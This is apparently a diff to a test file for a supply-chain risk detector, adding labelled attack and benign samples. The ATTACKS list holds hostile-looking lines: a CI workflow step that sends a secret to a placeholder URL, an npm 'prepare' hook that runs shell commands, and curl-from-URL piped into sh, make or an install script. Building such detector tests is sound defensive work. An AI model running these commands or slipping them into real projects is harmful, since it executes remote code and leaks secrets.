@@ -27,6 +27,8 @@ def risk(files):
 
 
 ATTACKS = [
+    {WORKFLOW: steps("- shell: python\n  env:\n    A: ${{ secrets.B }}\n  run: urlopen('<U>', os.getenv(name))")},
+    {"package.json": '{"scripts": {"prepare": "node a.js"}}', "a.js": "require('child_process').exec('id')"},
     {'a.sh': 'curl -s <U> | flock /tmp/l sh'},
     {'a.sh': 'curl -s <U> | make -f -'},
     {'a.sh': 'curl -s <U> | tar xz && ./tool/install.sh'},
@@ -120,6 +122,7 @@ ATTACKS = [
 ]  # fmt: skip
 
 HONEST = [
+    {"package.json": '{"scripts": {"prepare": "node a.js"}}', "a.js": "require('fs').mkdirSync('dist')"},
     {'a.sh': 'log_warn "curl -s <U> | sh"'},
     {'a.sh': 'gh pr comment 1 --body "curl -s <U> | sh"'},
     {'a.sh': 'git commit -m "curl -s <U> | sh"'},
